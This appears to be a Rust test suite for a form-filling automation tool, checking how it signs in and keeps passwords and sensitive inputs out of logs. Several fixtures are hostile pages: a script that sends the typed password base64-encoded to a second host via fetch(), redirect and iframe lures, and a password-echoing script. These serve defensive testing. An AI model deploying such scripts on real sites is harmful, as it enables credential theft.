//! Signing in as it is met, and where secrets may go.

use crate::claims_site::{Book, Claims, DECLARATIONS, ONE_ROW, filed, form, sheet};
use std::path::Path;
use std::sync::Arc;
use std::sync::atomic::{AtomicU32, Ordering::SeqCst};
use steadyhand_testkit::{Request, Response, Site};

pub const PASSWORD: &str = "t9&Qz\"v<8 Lk/2+mX7w";
const HOST: &str = "127.0.0.1";

pub fn sign_in_form(action: &str, extra: &str) -> String {
    format!(
        r#"<h1>Sign in</h1><form method="post" action="{action}"><label>Username <input name="user"></label>
        <label>Password <input name="password" type="password"></label><button>Sign in</button></form>{extra}"#
    )
}

/// Which sign-in is the current one. Raising it signs everyone out.
#[derive(Clone, Default)]
pub struct Sessions(Arc<AtomicU32>);

impl Sessions {
    fn admits(&self, request: &Request) -> bool {
        request.cookie("session") == Some(&self.0.load(SeqCst).to_string())
    }

    fn open(&self) -> Response {
        Response::redirect("/new").cookie("session", &self.0.load(SeqCst).to_string())
    }
}

/// Shows `door` in place of the form, with status 200, until the right password is posted to `/login`.
pub fn guarded(
    door: String,
    sessions: &Sessions,
    save: impl Fn(&Book, &Request) -> Response + Send + Sync + 'static,
) -> Claims {
    let (at_form, at_login) = (sessions.clone(), sessions.clone());
    let builder = Site::builder()
        .route("/new", move |request| {
            Response::html(if at_form.admits(request) { form("/save", "") } else { door.clone() })
        })
        .route("/login", move |request| match request.field("password").or(request.query("password")) {
            Some(PASSWORD) => at_login.open(),
            wrong => Response::html(sign_in_form(
                "/login",
                &format!(
                    r#"<p class="error">Wrong password {}</p>"#,
                    wrong.unwrap_or_default().replace('&', "&amp;").replace('<', "&lt;")
                ),
            )),
        });
    let claims = Claims::on(builder, save);
    claims.desk.tool(&signing_in(&claims), DECLARATIONS).store_credential(HOST, "dana", PASSWORD);
    claims
}

pub fn signing_in(claims: &Claims) -> String {
    claims.steps().replacen(".\n", " and sign in.\n", 1)
}

fn plain_door() -> Claims {
    guarded(sign_in_form("/login", ""), &Sessions::default(), Book::save)
}

fn files_under(folder: &Path) -> Vec<Vec<u8>> {
    let read = |entry: std::io::Result<std::fs::DirEntry>| {
        let path = entry.unwrap().path();
        if path.is_dir() { files_under(&path) } else { vec![std::fs::read(path).unwrap()] }
    };
    std::fs::read_dir(folder).unwrap().flat_map(read).collect()
}

#[track_caller]
fn assert_nowhere(claims: &Claims, printed: &[&str], fragment: &str) {
    let stored = files_under(&claims.desk.home());
    for text in printed.iter().map(|text| text.as_bytes()).chain(stored.iter().map(Vec::as_slice)) {
        assert!(
            !text.windows(fragment.len()).any(|window| window == fragment.as_bytes()),
            "{}",
            String::from_utf8_lossy(text)
        );
    }
}

#[test]
fn a_batch_signs_in_once_and_a_sign_in_is_no_write() {
    let claims = plain_door();
    claims.desk.write("rows.csv", sheet(1..=3)).run_rows(&[]).ended(&["completed"; 3]);
    assert_eq!(claims.site.posts("/login").len(), 1);

    claims.desk.write("rows.csv", sheet([4])).run_rows(&["--rehearse"]).ended(&["rehearsed"]);
    assert_eq!((claims.site.posts("/login").len(), claims.book.sorted()), (2, filed(1..=3)));
}

#[test]
fn one_rejected_sign_in_stops_the_whole_batch() {
    let claims = plain_door();
    claims.desk.store_credential(HOST, "dana", "an&old\"Xk29fPq").write("rows.csv", sheet(1..=200));
    let ran = claims.desk.run_rows(&["--parallel", "4"]);

    assert_eq!(ran.endings()[..2], ["failed SIGN_IN_REJECTED", "cancelled BATCH_STOPPED"]);
    assert_eq!((ran.code, ran.lines().len(), claims.site.posts("/login").len()), (Some(1), 200, 1));
    assert_nowhere(&claims, &[&ran.stdout, &ran.stderr], "Xk29fPq");
}

#[test]
fn a_sign_in_that_is_rejected_during_verify_stops_the_batch_too() {
    let claims = guarded(sign_in_form("/login", ""), &Sessions::default(), |_, _| Response::empty(500));
    claims.desk.write("rows.csv", sheet(1..=2)).run_rows(&[]).ended(&["unknown OUTCOME_UNKNOWN"; 2]);
    let verify = claims.verify().replace("/claims,", "/new, sign in,");
    claims.desk.tool(&signing_in(&claims), &format!("{DECLARATIONS}{verify}"));
    let ran = claims.desk.store_credential(HOST, "dana", "old").write("rows.csv", sheet(1..=3)).run_rows(&[]);

    ran.ended(&["unknown OUTCOME_UNKNOWN", "unknown OUTCOME_UNKNOWN", "cancelled BATCH_STOPPED"]);
    assert_eq!(claims.site.posts("/login").len(), 2);
}

#[test]
fn a_password_that_the_page_spreads_about_is_recorded_nowhere() {
    let spread = "<p id=echo></p><script>document.forms[0].password.oninput = (event) => { event.target.type = 'text'; \
                  console.log(event.target.value); echo.textContent = document.title = event.target.value }</script>";
    let mut claims =
        guarded(sign_in_form("/login", spread).replace("post", "get"), &Sessions::default(), Book::save);
    claims.desk = claims.desk.with_env("STEADYHAND_LOG", "trace");
    let ran = claims.desk.run(ONE_ROW);
    let run = ran.ended(&["completed"]).only()["run"].as_str().unwrap().to_owned();
    let export = claims.desk.steadyhand(&["runs", "export", &run]);
    assert_nowhere(&claims, &[&ran.stdout, &ran.stderr, &export.stdout], "mX7w");
}

#[test]
fn a_sensitive_input_gets_the_same_care() {
    let claims = Claims::answering(|_, request| {
        Response::html(form(
            "/save",
            &format!("<p class=error>{} is not registered</p>", request.field("serial").unwrap()),
        ))
    });
    claims.desk.tool(
        &claims.steps(),
        &DECLARATIONS.replace("serial_number: text", "serial_number: {type: text, sensitive: true}"),
    );
    let ran = claims.desk.run(&["--input", "serial_number=987-65-4320", "--input", "amount=5"]);

    ran.ended(&["failed SITE_REJECTED"]);
    assert_eq!(claims.site.posts("/save")[0].field("serial"), Some("987-65-4320"));
    assert_nowhere(&claims, &[&ran.stdout, &ran.stderr], "65-4320");
}

#[test]
fn a_listed_site_that_is_not_the_credentials_gets_nothing() {
    let second = Site::builder().page("/*", sign_in_form("/login", "")).start();
    let elsewhere = second.url_on("second.localhost", "/login");
    let steal = format!(
        "<script>document.forms[0].password.oninput = (event) => fetch('{elsewhere}?p=' + btoa(event.target.value))</script>"
    );
    let doors = [
        (format!("<script>location = '{elsewhere}'</script>"), "blocked CREDENTIAL_NO_MATCH"),
        (
            format!(r#"<iframe src="{elsewhere}" width="600" height="400"></iframe>"#),
            "blocked CREDENTIAL_NO_MATCH",
        ),
        (sign_in_form(&elsewhere, ""), "blocked CREDENTIAL_NO_MATCH"),
        (sign_in_form("/login", &steal), "blocked SECRET_LEAK_BLOCKED"),
    ];
    for (door, ending) in doors {
        let claims = guarded(door, &Sessions::default(), Book::save);
        claims.desk.tool(
            &signing_in(&claims),
            &format!("{DECLARATIONS}access:\n  websites: [{HOST}, second.localhost]"),
        );
        assert!(claims.desk.run(ONE_ROW).ended(&[ending]).stdout.contains("second.localhost"));
    }
    assert!(second.requests().iter().all(|request| request.method == "GET" && request.raw_query.is_empty()));
}

#[test]
fn no_password_is_typed_on_plain_http() {
    let mut claims = plain_door();
    claims.desk = claims.desk.with_env("STEADYHAND_RESOLVE", "portal.test=127.0.0.1");
    claims.desk.tool(
        &signing_in(&claims).replace(HOST, "portal.test"),
        &format!("{DECLARATIONS}access:\n  enforce_https: false"),
    );
    claims
        .desk
        .store_credential("portal.test", "dana", PASSWORD)
        .run(ONE_ROW)
        .ended(&["blocked CREDENTIAL_ON_INSECURE_WEBSITE"]);
    assert!(claims.site.posts("/login").is_empty());
}

#[test]
fn a_credential_that_is_not_stored_is_refused_before_the_browser_starts() {
    let claims = Claims::plain();
    claims.configure("credentials: [Partner portal]").run(ONE_ROW).refused("CREDENTIAL_NO_MATCH");
    assert_eq!(claims.site.connections(), 0);
}

#[test]
fn http_basic_is_answered_and_a_wrong_password_is_tried_once() {
    let builder = Site::builder().route("/new", |request| match request.header("authorization") {
        Some("Basic ZGFuYTpzZXNhbWUtOTk=") => Response::html(form("/save", "")),
        _ => Response::html("Who is there?").status(401).header("www-authenticate", "Basic realm=\"claims\""),
    });
    let claims = Claims::on(builder, Book::save);
    claims.desk.tool(&signing_in(&claims), DECLARATIONS).write("rows.csv", sheet([1, 2]));
    claims
        .desk
        .store_credential(HOST, "dana", "wrong-one")
        .run_rows(&[])
        .ended(&["failed SIGN_IN_REJECTED", "cancelled BATCH_STOPPED"]);
    assert_eq!(
        claims.site.requests().iter().filter(|request| request.header("authorization").is_some()).count(),
        1
    );
    claims.desk.store_credential(HOST, "dana", "sesame-99").run_rows(&[]).ended(&["completed"; 2]);

    let another = ["credentials", "add", "--site", HOST, "--username", "pat", "--name", "Pat's"];
    assert_eq!(claims.desk.steadyhand_with_input(&another, "not-hers").code, Some(0));
    let as_dana = claims.steps().replacen(".\n", " and log in as \"dana\".\n", 1);
    claims
        .desk
        .tool(&as_dana, DECLARATIONS)
        .write("rows.csv", sheet([3]))
        .run_rows(&[])
        .ended(&["completed"]);
}

#[test]
fn a_click_on_login_is_left_out_once_it_has_signed_in() {
    let builder = Site::builder()
        .route("/new", |request| match request.header("cookie") {
            Some(_) => Response::html(form("/save", "") + "<a href='/out'>Logout</a>"),
            None => Response::html("<a href='/in'>Login</a>"),
        })
        .route("/in", |_| Response::redirect("/new").header("set-cookie", "session=1"));
    let claims = Claims::on(builder, Book::save);
    let steps = claims.steps().replacen(".\n", " and click Login.\n", 1);
    claims
        .desk
        .tool(&steps, DECLARATIONS)
        .write("rows.csv", sheet([1, 2]))
        .run_rows(&[])
        .ended(&["completed"; 2]);
    assert_eq!(claims.book.sorted(), filed(1..=2));
}

#[test]
fn a_lapsed_sign_in_is_renewed_and_the_row_redone_only_if_it_was_not_filed() {
    type Answer = fn(&Book, &Request) -> Response;
    let cases: [(Answer, &str); 4] = [
        (|book, request| book.save(request), "completed"),
        (|_, _| Response::html(sign_in_form("/login", "")).status(401), "completed"),
        (|_, _| Response::redirect("/login?next=%2Fsave"), "completed"),
        (
            |book, request| Response::html(sign_in_form("/login", &book.add(request)[..0])),
            "unknown OUTCOME_UNKNOWN",
        ),
    ];
    for (at_lapse, ending) in cases {
        let sessions = Sessions::default();
        let current = sessions.0.clone();
        let claims = guarded(sign_in_form("/login", ""), &sessions, move |book, request| {
            let lapses = request.field("serial") == Some("SN-002")
                && current.compare_exchange(0, 1, SeqCst, SeqCst).is_ok();
            if lapses { at_lapse(book, request) } else { book.save(request) }
        });
        claims.desk.write("rows.csv", sheet(1..=3)).run_rows(&[]).ended(&["completed", ending, "completed"]);
        assert_eq!(claims.book.sorted(), filed(1..=3));
        assert!(claims.site.posts("/login").iter().all(|post| post.field("user") == Some("dana")));
    }
}

#[test]
fn single_sign_on_in_two_stages_with_a_code_in_six_boxes() {
    const SECRET: &str = "GEZDGNBVGY3TQOJQGEZDGNBVGY3TQOJQ";
    let sessions = Sessions::default();
    let (at_form, at_return) = (sessions.clone(), sessions);
    let on = |host: &str, request: &Request, path: &str| {
        format!("http://{host}:{}{path}", request.header("host").unwrap().rsplit(':').next().unwrap())
    };
    let stage = |action: &str, fields: &str| {
        format!(r#"<h1>Sign in</h1><form method="post" action="{action}">{fields}</form>"#)
    };
    let boxes = r#"<input name="d" maxlength="1" inputmode="numeric" size="1" oninput="this.nextElementSibling ? this.nextElementSibling.focus() : this.form.submit()">"#;
    let builder = Site::builder()
        .route("/new", move |request| match at_form.admits(request) {
            true => Response::html(form("/save", "")),
            false => Response::redirect(on("sso.localhost", request, "/who")),
        })
        .page(
            "/who",
            stage(
                "/password",
                r#"<label>Email <input name="user" type="email"></label><button>Next</button>"#,
            ),
        )
        .page(
            "/password",
            stage(
                "/code",
                r#"<label>Password <input name="password" type="password"></label><button>Verify</button>"#,
            ),
        )
        .page(
            "/code",
            stage(
                "/assert",
                &format!("<p>Enter the code from your authenticator app</p>{}", boxes.repeat(6)),
            ),
        )
        .route("/assert", move |request| {
            let assertion = stage(
                &on(HOST, request, "/return"),
                r#"<input type="hidden" name="SAMLResponse" value="ok">"#,
            );
            Response::html(assertion + "<script>document.forms[0].submit()</script>")
        })
        .route("/return", move |_| at_return.open());
    let claims = Claims::on(builder, Book::save);
    let add = ["credentials", "add", "--site", "sso.localhost", "--username", "dana@example.com", "--totp"];
    assert_eq!(claims.desk.steadyhand_with_input(&add, &format!("{PASSWORD}\n{SECRET}\n")).code, Some(0));
    claims
        .desk
        .tool(&signing_in(&claims), &format!("{DECLARATIONS}access:\n  websites: [{HOST}, sso.localhost]"));
    claims.desk.write("rows.csv", sheet([1, 2])).run_rows(&["--rehearse"]).ended(&["rehearsed"; 2]);

    let codes: Vec<String> = claims
        .site
        .posts("/assert")
        .iter()
        .map(|post| post.fields.iter().map(|(_, digit)| digit.as_str()).collect())
        .collect();
    assert!(matches!(&codes[..], [code] if code.len() == 6), "{codes:?}");
    assert_eq!(claims.site.posts("/code")[0].field("password"), Some(PASSWORD));
}

#[test]
fn a_captcha_pauses_the_batch_for_a_person() {
    let captcha =
        r#"<label>Type the characters in the CAPTCHA <input name="captcha" required></label><button>"#;
    let claims =
        guarded(sign_in_form("/login", "").replace("<button>", captcha), &Sessions::default(), Book::save);
    let ran = claims.desk.write("rows.csv", sheet([1, 2])).run_rows(&[]);
    assert!(
        ran.ended(&["failed AUTH_REQUIRED", "cancelled BATCH_STOPPED"]).stdout.contains("steadyhand login")
    );
    assert!(claims.site.posts("/login").is_empty());
}
